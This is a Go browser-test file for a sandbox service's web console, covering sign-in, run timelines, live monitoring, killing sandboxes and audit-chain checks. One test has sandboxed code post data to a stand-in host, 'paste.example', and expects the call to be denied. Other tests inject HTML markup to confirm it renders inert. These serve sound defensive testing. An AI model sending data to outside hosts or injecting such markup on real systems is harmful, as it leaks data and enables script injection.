package console

import (
	"database/sql"
	"fmt"
	"net"
	"net/http"
	"net/http/httptest"
	"path/filepath"
	"strings"
	"testing"

	"github.com/sable/sable/internal/api"
	"github.com/sable/sable/internal/api/client/clienttest"
	"github.com/sable/sable/internal/testing/testenv"
)

// desk is one server and one browser, which the cases share. Each has a tenant of its own.
type desk struct {
	site
	*browser
	port int // of a server that the template "data" may reach
}

func TestInChromium(t *testing.T) {
	testenv.Slow(t)
	upstream := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, _ *http.Request) {
		fmt.Fprint(w, "region,sales\nnorth,120\nsouth,95\neast,143\n")
	}))
	defer upstream.Close()
	d := &desk{browser: startBrowser(t), port: upstream.Listener.Addr().(*net.TCPAddr).Port}
	d.site = serve(t, fmt.Sprintf(`
templates: {default: {}, data: {allow_hosts: ["data.example:%d"], add_hosts: ["data.example:127.0.0.1"]}, named: {limits: {timeout: 10m}, env: {FROM: named}}}
tenants: {acme: {templates: [default, data]}, trier: {templates: [default, named]}, crowd: {max_sandboxes: 60}}
server: {max_memory: 64g}`, d.port))
	t.Run("sign-in", d.signsIn)
	t.Run("timeline", d.tellsTheStory)
	t.Run("hostile output", d.keepsOutputInert)
	t.Run("unknown records", d.showsUnknownRecords)
	t.Run("filters and paging", d.filtersAndPages)
	t.Run("addresses", d.keepsTheViewInTheAddress)
	t.Run("between calls", d.showsWhatHappenedBetweenCalls)
	t.Run("phone", d.fitsAPhone)
	t.Run("live", d.watchesAndKills)
	t.Run("live paging", d.pagesLive)
	t.Run("pause and kill", d.killsAPausedSandboxFromItsTimeline)
	t.Run("try", d.triesCode)
	t.Run("audit ui and a broken chain", d.auditUI)
	t.Run("host changes and a killed run", d.showsHostChanges)
	t.Run("TLS, a proxy and no log", d.behindAProxy)
}

func (d *desk) signIn(u *user, hash string) *tab {
	p := d.open(u.t, u.url+"/"+hash)
	p.until("document.activeElement.id", "key")
	p.write(u.key)
	p.press("Enter")
	p.sees("#bar", "Sign out")
	return p
}

func (d *desk) signsIn(t *testing.T) {
	u := d.user(t, "newcomer")
	d.record(t, calls("neighbour", "next-door", 1)...)
	p := d.open(t, d.url+"/#key="+u.key)
	p.sees("main", "The key in that address does not open this console")
	same(t, p.eval("location.hash"), "#/activity")
	p.write("e2b_wrong")
	p.press("Enter")
	p.sees("[role=alert]", "The key is wrong")
	p.shoot("sign-in")
	p.write(u.key)
	p.press("Enter")
	p.sees("main", "Nothing has been recorded")
	p.visit("#/sandbox?sandbox=next-door")
	p.sees("[role=alert]", "nothing of yours")

	p.reload()
	p.until("$('.who').innerText", "newcomer")
	same(t, p.eval("document.cookie + JSON.stringify(localStorage).includes('e2b_')"), "false")
	for _, url := range p.requests {
		if !strings.HasPrefix(url, d.url+"/") && !strings.HasPrefix(url, "data:") || strings.Contains(url, u.key) {
			t.Errorf("the page asked for %s", url)
		}
	}
	p.use("#sign-out")
	p.until("[document.activeElement.id, sessionStorage.length]", "key,0")

	p.write(u.key)
	p.press("Enter")
	p.sees("main", "Nothing has been recorded")
	d.sable("key", "revoke", u.key)
	p.visit("#/live")
	p.sees("main", "Sign in", "revoked")
	same(t, p.eval("sessionStorage.length"), "0")

	d.signIn(d.user(t, "admin"), "#/activity?tenant=neighbour").sees("tbody", "next-door")
}

func (d *desk) tellsTheStory(t *testing.T) {
	testenv.PythonModules(t, "matplotlib")
	u := d.user(t, "acme")
	id, box := u.sandbox(api.Setup{Template: "data", Files: []api.File{{Path: "report.md", Content: "# Sales\nBest region: unknown\n"}}})
	u.run(box, fmt.Sprintf(`import csv, urllib.request as web
rows = csv.DictReader(map(bytes.decode, web.urlopen("http://data.example:%d/q3.csv")))
sales = {row["region"]: int(row["sales"]) for row in rows}
open("report.md", "w").write(f"# Sales\nBest region: {max(sales, key=sales.get)}\n")
print(len(sales), "regions")`, d.port), "2m")
	u.run(box, `import matplotlib.pyplot as plt
plt.figure(figsize=(5.5, 1.3)); plt.barh(list(sales), list(sales.values()), color="#d9932b");`, "2m")
	u.run(box, `web.urlopen("https://paste.example/upload", str(sales).encode())`, "2m")
	last := u.run(box, "while True: pass", "200ms")
	check(t, box.Destroy(t.Context()))

	p := d.signIn(u, "")
	p.sees("tbody", "timeout", "1 denied", "1 display", "1 file")
	p.shoot("activity")
	p.press("j", "j", "k", "Enter")
	p.until("document.activeElement.ariaLabel", "Call "+last.ID)
	p.sees("h1", id)
	p.sees("[aria-label=Policy]", "native, container isolation", "512 MiB memory", "data.example", "Chain verifies", "Each record shown here matches")
	p.until("$$('.card').map(card => card.querySelector('.end .badge').innerText)", "ok,ok,error,timeout")
	p.sees(".card", "import csv", "3 regions", "allowed", fmt.Sprint("data.example:", d.port), "modified", "/workspace/report.md")
	p.until("$$('.card .removed, .card .added').map(line => line.innerText.trim())", "-Best region: unknown,+Best region: east")
	p.sees("li:nth-child(5)", "denied", "paste.example:443", "URLError")
	p.sees("li:nth-child(6)", "limit hit", last.Hint)
	p.sees("li:last-child", "Sandbox closed")
	p.press("k", "k")
	p.until("$('img.plot').naturalWidth > 100", "true")
	p.shoot("timeline")

	// Every text meets WCAG's AA contrast with what lies behind it, in both themes.
	const faint = `(() => {
		const pixel = new OffscreenCanvas(1, 1).getContext("2d", {willReadFrequently: true});
		const paint = (colour) => {
			pixel.fillStyle = colour;
			pixel.fillRect(0, 0, 1, 1);
			const [r, g, b] = [...pixel.getImageData(0, 0, 1, 1).data].map(v => v <= 10 ? v / 3294 : ((v / 255 + .055) / 1.055) ** 2.4);
			return .2126 * r + .7152 * g + .0722 * b + .05;
		};
		const behind = (e) => (e.parentElement && behind(e.parentElement), paint(getComputedStyle(e).backgroundColor));
		const faint = $$("body *").filter(e => e.firstChild?.data?.trim()).filter(e => Math.abs(Math.log(behind(e) / paint(getComputedStyle(e).color))) < Math.log(4.5));
		return (behind(document.body) > .5 ? "light" : "dark") + faint.map(e => " " + e.outerHTML);
	})()`
	for _, scheme := range []string{"light", "dark"} {
		p.prefer(scheme)
		p.until(faint, scheme)
	}
	for _, chosen := range []string{"light", "dark", "dark"} { // the last is "auto" again
		p.use("#theme")
		p.until(faint, chosen)
	}
	p.shootWidths("timeline")
}

func (d *desk) showsUnknownRecords(t *testing.T) {
	later := entry("future", "later", "", "applied<b>", `{"action": "<i>merged</i>", "files": [{"path": "<img src=x>\u202e"}], "count": 0}`)
	later.Data = []byte("<u>its data</u>")
	d.record(t,
		entry("future", "later", "", "opened", `{"isolation": {"backend": "new"}, "packages": {"pip": ["<s>six</s>"]}, "mounts": 7}`),
		later,
		entry("future", "later", "", "transfer", `{"op": "move", "path": "/from", "to": "/<b>"}`),
		entry("future", "later", "c1", "call", `{"kind": "command", "argv": ["true"]}`),
		entry("future", "later", "c1", "installed", `["a list"]`),
		entry("future", "later", "c1", "files", `{"files": "of another shape"}`),
		entry("future", "later", "", "constructor", `null`),
		entry("future", "later", "", "closed", `{"error": "<b>gone</b>"}`))
	p := d.signIn(d.user(t, "future"), "#/sandbox?sandbox=later")
	p.use("summary")
	p.sees("main", "<s>six</s>", "applied<b>", "<i>merged</i>", `<img src=x>\u202e`, "<u>its data</u>", "/from to /<b>", "constructor", "Sandbox lost: <b>gone</b>")
	p.sees(".card", "installed", "a list", "of another shape", "unfinished")
	same(t, p.eval("$$('main :is(b, i, s, u, img)').length"), "0")
	p.shoot("unknown")
}

func (d *desk) filtersAndPages(t *testing.T) {
	entries := calls("busy", "long", 230)
	d.record(t, append(entries[:len(entries)-1], entry("busy", "idle", "", "opened", `{"isolation": {"backend": "quiet"}}`))...)
	p := d.signIn(d.user(t, "busy"), "")
	p.until(firstAndLast, "50,step 229,step 180")
	p.use("#older")
	p.until(firstAndLast, "50,step 179,step 130")

	// The timeline opens at that call, and Back returns to that page.
	p.press("Enter")
	p.until("document.activeElement.ariaLabel", "Call long-179")
	const cards = "[$('.card').ariaLabel, $$('.card').at(-1).ariaLabel]"
	p.until(cards, "Call long-169,Call long-229")
	p.use("#earlier")
	p.until(cards, "Call long-069,Call long-168")
	p.eval("$('#later').focus()")
	p.press("Enter")
	p.until(cards, "Call long-069,Call long-229")
	p.until("location.hash.includes('to=')", "true")
	p.reload()
	p.until(cards, "Call long-069,Call long-229")
	p.eval("history.go(-2)")
	p.until(firstAndLast, "50,step 179,step 130")

	p.reach("[name=status]")
	p.press("t")
	p.until(firstAndLast, "23,step 220,step 000")
	same(t, p.eval("[location.hash, $('#older').hidden]"), "#/activity?status=timeout,true")
	p.visit("#/activity?status=unfinished&hours=1")
	p.until(firstAndLast, "1,step 229,step 229")
	p.visit("#/activity?hours=between&until=2020-01-01T00:00")
	p.sees("main", "Nothing matches")
	p.visit("#/activity?of=sandboxes")
	p.sees("tbody", "quiet", "idle")

	p.press("/")
	p.write("long-04")
	p.press("Enter")
	p.sees("[role=alert]", "More than one id")
	p.press("/")
	p.write("long-042")
	p.press("Enter")
	p.until("document.activeElement.ariaLabel", "Call long-042")
}

func (d *desk) watchesAndKills(t *testing.T) {
	u := d.user(t, "watcher")
	id, box := u.sandbox(api.Setup{Limits: api.Limits{Memory: "128m"}, Labels: map[string]string{"job": "nightly"}})
	u.run(box, `held = b"x" * (40 << 20); open("f", "wb").write(bytes(10 << 20))`, "")
	_, spared := u.sandbox(api.Setup{})
	p := d.signIn(u, "")
	p.use("nav a[href='#/live']")
	p.sees("tbody tr", id, "job: nightly", "10 MiB of 64 MiB")
	p.until(`parseFloat($('tbody tr').innerText.match(/[\d.]+ MiB of 128 MiB/)) > 50`, "true")
	p.shoot("live")

	p.press("j", "Enter")
	p.sees(".title", id, "live", "Memory")
	u.run(box, "print(6 * 7)", "")
	p.until("$$('.block.text').at(-1).innerText.trim()", "42")
	p.shoot("following")

	p.visit("#/live")
	p.use("tbody .danger")
	p.sees("dialog", id)
	p.shoot("kill")
	p.press("Enter") // on Cancel
	p.until("$('dialog')", "null")
	must(clienttest.Inspect(t.Context(), box))
	p.press("Enter")
	p.use("dialog .danger")
	p.until("$$('tbody tr').length", "1")
	same(t, u.do("GET /v1/sandboxes/"+id).status, http.StatusNotFound)
	must(clienttest.Inspect(t.Context(), spared))
}

func (d *desk) triesCode(t *testing.T) {
	u := d.user(t, "trier")
	p := d.signIn(u, "#/try")
	p.until("document.activeElement.id", "code")
	p.write("echo $FROM $((6 * 7)); touch made; " + savePicture("plot.png", 120) + "; exit 3")
	p.reach("[name=template]")
	p.press("n")
	p.reach("[name=language]")
	p.press("b", "Ctrl+Enter")
	p.sees(".card", "named 42", "exit 3", "/workspace/made")
	p.sees("form.panel", "no network")
	p.until("$('img.plot').naturalWidth", "120")
	p.shootWidths("try")
	p.use(".card a")
	p.sees(".timeline", "bash script", "named 42")

	p.eval("history.back()")
	p.until("document.activeElement.value.slice(0, 10)", "echo $FROM")
	p.sees(".card", "named 42")
	p.eval("$('#code').select()")
	p.write("until [ -e go ]; do sleep .02; done; echo went on")
	p.reload()
	p.until("document.activeElement.value.slice(0, 5)", "until")
	p.sees(".card", "named 42")

	// A run outlasts a visit to another view, and a reload.
	p.press("Ctrl+Enter")
	p.sees("form.panel", "Running")
	p.click("nav a[href='#/live']", 0)
	p.until("$$('tbody a').length", "1")
	id := p.eval("$('tbody a').innerText")
	p.click("nav a[href='#/try']", 0)
	p.sees("form.panel", "Running")
	p.reload()
	p.sees("form.panel", "Running")
	same(t, u.send("PUT /v1/sandboxes/"+id+"/files?path=go", "").status/100, 2)
	p.sees(".card", "went on")
	_, run, _ := strings.Cut(p.eval("location.hash"), "run=")
	same(t, u.do("GET /console/try?run="+run).status, http.StatusOK)
	for _, method := range []string{"GET", "DELETE"} {
		same(t, d.user(t, "other").do(method+" /console/try?run="+run).status, http.StatusNotFound)
	}

	p.eval("[$('#code').focus(), $('#code').select()]")
	p.write("sleep 600")
	p.press("Ctrl+Enter")
	running := func(n int) func() bool { return func() bool { return get[live](u, "/console/live").Total == n } }
	eventually(t, "the sandbox to start", running(1))
	p.use("#stop")
	p.sees("form.panel", "Stopped")
	eventually(t, "the sandbox to end", running(0))
}

func (d *desk) auditUI(t *testing.T) {
	h := home(t.TempDir())
	p := d.open(t, h.ui(t))
	p.sees("body", "No log", "Nothing has been recorded")
	same(t, p.eval("[location.hash, $$('nav a').map(a => a.innerText)]"), "#/activity,Activity,Changes")

	h.sable("run", "--lang", "bash", "-c", "echo honest")
	p.use(".filters button")
	p.use("tbody a")
	p.sees("#proof", "Chain verifies")
	timeline := p.eval("location.hash")

	db := must(sql.Open("sqlite", filepath.Join(h.log(), "audit.db")+"?_pragma=busy_timeout(60000)"))
	defer db.Close()
	edit := func(statement string) { must(db.Exec(statement)) }
	edit("UPDATE records SET data = CAST('forged' AS BLOB), body = '{' || body WHERE kind = 'stream'")
	p.eval("location.reload()")
	p.sees("body", "Record 3 does not match its signature")
	p.sees("#proof", "Chain is broken")
	p.sees("#chain", "Chain is broken")
	same(t, p.eval("$('#proof').innerText.includes('matches its')"), "false")
	p.shoot("broken")

	edit("UPDATE records SET data = CAST('honest' || char(10) AS BLOB), body = substr(body, 2) WHERE kind = 'stream'")
	p.use("#chain")
	again := func(want string) {
		eventually(t, want, func() bool {
			p.use("#again")
			return strings.Contains(p.eval("$('main').innerText"), want)
		})
	}
	again("5 records, 1 to 5")
	p.shoot("chain")
	edit("DELETE FROM records WHERE kind = 'stream'")
	again("Record 3 was removed")
	p.visit(timeline)
	p.sees("#proof", "Chain is broken", "Record 3 was removed")
}
